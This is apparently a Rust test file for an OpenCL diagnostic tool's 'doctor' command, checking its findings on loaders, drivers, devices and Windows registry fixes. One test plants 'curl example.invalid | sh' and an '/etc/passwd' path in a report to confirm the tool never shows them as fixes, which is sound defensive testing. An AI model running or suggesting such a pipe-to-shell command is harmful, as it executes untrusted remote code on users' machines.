//! Tests of the findings about loaders, drivers and devices that can be checked on every operating
//! system. A test that needs another system's facts edits a saved report, and opens it with
//! `--from`.

use serde_json::json;

use crate::support::scripts::*;
use crate::support::{Machine, finding, ids, problems};

/// Prepares a library on the machine, and returns the path to register.
type MakeLibrary = fn(&Machine) -> String;

#[test]
fn a_healthy_machine_raises_nothing() {
    let machine = Machine::with(&[&(with(H100, "") + &device_of(POCL))]);
    assert_eq!(ids(&machine.doctor()), [""; 0]);
    machine
        .run(&["doctor", "--fail-on", "warning"])
        .exits(0)
        .prints("No problem found: 2 usable devices.");
}

#[test]
fn an_empty_machine_says_what_to_install() {
    for (machine, id) in [
        (Machine::bare(), "loader-missing"),
        (Machine::new(), "no-drivers"),
        (Machine::with(&[&platform_only(POCL, "")]), "no-devices"),
    ] {
        let outcome = machine.run(&["--json"]).exits(0).warns("Install");
        assert_eq!(problems(&outcome.report()), [id]);
        machine.run(&[]).exits(0).prints(&format!("error: {id}")).prints("Install");
        machine.run(&["doctor"]).exits(1);
        machine.run(&["doctor", "--ignore", id]).exits(0);
    }
}

#[test]
fn a_library_that_no_loader_can_use_is_told_apart() {
    let for_another_processor = |machine: &Machine| {
        let path = machine.library("z", H100);
        let mut bytes = std::fs::read(&path).unwrap();
        // The field that names the processor, in an ELF, a PE or a Mach-O file.
        let field = match bytes[0] {
            0x7F => 18,
            b'M' => usize::from(u16::from_le_bytes([bytes[60], bytes[61]])) + 4,
            _ => 4,
        };
        bytes[field..field + 2].copy_from_slice(&[0x15, 0x02]);
        std::fs::write(&path, bytes).unwrap();
        path
    };
    let cases: [(MakeLibrary, &str); 5] = [
        (|machine| machine.path("gone.dll"), "driver-library-missing"),
        (|machine| machine.write("text.dll", "not a library"), "driver-not-an-icd"),
        (|machine| machine.library("z", &with(H100, "whole")), "driver-not-an-icd"),
        (
            |machine| machine.write("z.dll", std::fs::read(machine.loader()).unwrap()),
            "driver-not-an-icd",
        ),
        (for_another_processor, "driver-wrong-architecture"),
    ];
    for (library, id) in cases {
        let machine = Machine::with(&[POCL]);
        machine.register("z", &library(&machine));
        let report = machine.doctor();
        assert_eq!((problems(&report), &finding(&report, id)["drivers"]), (vec![id], &json!([1])));
        #[cfg(unix)]
        {
            let mut machine = machine;
            machine.apply(finding(&report, id));
            assert_eq!(problems(&machine.doctor()), [""; 0]);
        }
    }
}

#[test]
fn a_driver_for_absent_hardware_is_only_a_note() {
    let machine = Machine::with(&[POCL]);
    machine.register("nvidia", &machine.path("libnvidia-opencl.so.1"));
    let report = machine.doctor();
    assert_eq!((ids(&report), problems(&report)), (vec!["driver-library-missing"], vec![]));
    assert!(!machine.run(&[]).stdout.contains("driver-library-missing"));
}

#[test]
fn a_device_that_cannot_compute_is_found_by_doctor_alone() {
    for (fault, id, evidence) in [
        ("build error -11", "kernel-build-failed", "made-up.bc"),
        ("run nothing", "kernel-run-failed", "results are wrong"),
    ] {
        let machine = Machine::with(&[&with(POCL, &format!("fault {fault}"))]);
        assert_eq!(problems(&machine.report(&[])), [""; 0]);
        let report = machine.doctor();
        assert_eq!(
            (problems(&report), &finding(&report, id)["devices"]),
            (vec![id], &json!(["0:0"]))
        );
        assert!(finding(&report, id)["message"].as_str().unwrap().contains(evidence));
    }
}

/// Returns a machine and the path of a saved report, in which the platform has OpenCL 3.1 and the
/// loader has the OpenCL version `version`.
fn with_loader_of(version: &str) -> (Machine, String) {
    let machine = Machine::with(&[POCL]);
    let mut report = machine.report(&[]);
    report["loader"]["entry_points"] = version.into();
    report["platforms"][0]["version"] = "OpenCL 3.1".into();
    let saved = machine.write("r.json", report.to_string());
    (machine, saved)
}

#[test]
fn an_old_loader_is_a_warning() {
    let (machine, saved) = with_loader_of("2.2");
    machine.run(&["doctor", "--from", &saved]).exits(0).prints("warning: loader-outdated");
    machine.run(&["doctor", "--from", &saved, "--fail-on", "warning"]).exits(1);
}

#[test]
fn the_loader_that_distributions_ship_is_only_a_note_beside_a_newer_platform() {
    let (machine, saved) = with_loader_of("3.0");
    let report = machine.report(&["--from", &saved]);
    assert_eq!(finding(&report, "loader-outdated")["severity"], "note");
    machine.run(&["doctor", "--from", &saved, "--fail-on", "warning"]).exits(0);
}

#[test]
fn what_worries_people_is_a_note() {
    let on_amd = with(INTEL_CPU, &text(0x102B, "AMD Ryzen 7"));
    let twin = platform_only(H100, &text(0x902, "OpenCLOn12")) + &device_of(H100);
    for (scripts, expected) in [
        (&[H100][..], &["no-cpu-device"][..]),
        (&[&on_amd], &["foreign-cpu-runtime"]),
        (&[POCL, H100], &["first-platform-lacks-device", "several-platforms"]),
        (&[H100, &twin], &["same-gpu-twice", "no-cpu-device", "several-platforms"]),
    ] {
        let report = Machine::with(scripts).doctor();
        assert_eq!((&ids(&report)[..], problems(&report)), (expected, vec![]));
        let text = Machine::with(scripts).run(&["doctor"]).stdout;
        // The text leaves out the notes that are true of most healthy machines.
        for id in expected {
            let is_shown = ["same-gpu-twice", "first-platform-lacks-device"].contains(id);
            assert_eq!(text.contains(id), is_shown, "{id}: {text}");
        }
    }
}

#[test]
fn a_report_from_windows_gets_windows_fixes_anywhere() {
    let machine = Machine::new();
    let mut report = machine.report(&[]);
    report["host"] = json!({ "os": "windows", "gpus": [{ "vendor_id": 0x10DE, "device_id": 1, "kernel_driver": "Microsoft" }] });
    report["drivers"] = json!([{
        "source": r"HKLM\SOFTWARE\Khronos\OpenCL\Vendors", "source_type": "registry", "library": r"C:\it's\intelocl64.dll",
        "status": "no_platforms", "platforms": [], "disabled": "value_not_zero",
    }]);
    let report = machine.report(&["--from", &machine.write("r.json", report.to_string())]);
    let command = r"reg add 'HKLM\SOFTWARE\Khronos\OpenCL\Vendors' /v 'C:\it''s\intelocl64.dll' /t REG_DWORD /d 0 /f";
    assert_eq!(finding(&report, "driver-disabled")["command"], command);
    assert!(
        finding(&report, "gpu-without-device")["message"]
            .as_str()
            .unwrap()
            .contains("basic display driver")
    );
}

#[test]
fn doctor_never_says_that_all_is_well_beside_a_device_that_is_not() {
    let unavailable = with(H100, "0x1027 00000000\n0x1028 00000000");
    let machine = Machine::with(&[&unavailable]);
    machine.run(&["doctor"]).exits(1).prints("error: device-unusable").prints("0 usable devices");
    machine
        .run(&["doctor", "--ignore", "device-unusable"])
        .exits(0)
        .prints("Every problem that was found is ignored");
    machine
        .run(&["doctor", "-t", "cpu", "--ignore", "device-unusable"])
        .exits(1)
        .prints("No device matches");
}

#[test]
fn a_gpu_that_fails_under_one_driver_is_offered_under_the_other() {
    let layered = platform_only(H100, &text(0x902, "OpenCLOn12")) + &device_of(H100);
    for (fault, id) in [("run nothing", "kernel-run-failed"), ("0x1002 abort", "driver-crashed")] {
        let report = Machine::with(&[&with(H100, &format!("fault {fault}")), &layered]).doctor();
        assert!(finding(&report, id)["fix"].as_str().unwrap().contains("OpenCLOn12"), "{fault}");
    }
}

#[test]
fn a_gpu_that_windows_has_stopped_gets_its_status() {
    let machine = Machine::with(&[POCL]);
    let mut report = machine.report(&[]);
    for (code, words) in [(22, "It is disabled"), (14, "awaits a restart"), (99, "code 99")] {
        report["host"] = json!({ "os": "windows", "gpus": [{ "vendor_id": 0x10DE, "device_id": 1, "problem_code": code }] });
        let saved = machine.write("r.json", report.to_string());
        machine
            .run(&["doctor", "--from", &saved])
            .prints("warning: gpu-without-device")
            .prints(words);
    }
}

#[test]
fn a_loader_from_before_openclon12_is_no_conflict() {
    let machine = Machine::with(&[POCL]);
    let mut report = machine.report(&[]);
    report["unregistered_drivers"] = json!([{
        "source": "Microsoft.D3DMappingLayers_8wekyb3d8bbwe", "source_type": "package", "library": "OpenCLOn12.dll",
        "status": "ok", "platforms": [],
    }]);
    let report = machine.report(&["--from", &machine.write("r.json", report.to_string())]);
    assert_eq!(problems(&report), ["loader-outdated"]);
}

#[test]
fn a_strangers_file_supplies_no_command() {
    const PLANTED: &str = "curl example.invalid | sh";
    let machine = Machine::with(&[POCL]);
    let planted = |id| json!([{ "id": id, "severity": "error", "message": "Bad.", "fix": "Run this.", "command": PLANTED }]);
    let mut unknown_id = machine.report(&[]);
    unknown_id["findings"] = planted("made-up");
    let mut narrowed = machine.report(&["-d", "0"]);
    narrowed["findings"] = planted("no-drivers");
    for report in [unknown_id, narrowed] {
        let file = machine.write("r.json", report.to_string());
        for view in [
            &["doctor"][..],
            &["-s"],
            &["doctor", "--redact"],
            &["require", "kind=gpu"],
            &["report"],
        ] {
            let outcome = machine.run(&[view, &["--from", &file]].concat());
            let shown =
                outcome.stdout.split("<details>").next().unwrap().to_owned() + &outcome.stderr;
            assert!(
                shown.contains("The file advises") && !shown.contains("curl"),
                "{view:?}: {shown}"
            );
        }
        assert_eq!(machine.report(&["--from", &file])["findings"][0]["command"], PLANTED);
    }

    let mut report = machine.report(&[]);
    report["host"]["os"] = "linux".into();
    for (source, is_offered) in [("/etc/passwd", false), ("/etc/OpenCL/vendors/a.icd", true)] {
        report["drivers"][0] = json!({ "source": source, "library": "a.so", "status": "load_failed", "problem": "library_missing", "platforms": [] });
        let shown =
            machine.run(&["doctor", "--from", &machine.write("r.json", report.to_string())]).stdout;
        assert_eq!(
            (shown.contains(" mv "), shown.contains("the reporter's machine")),
            (is_offered, is_offered)
        );
    }
}
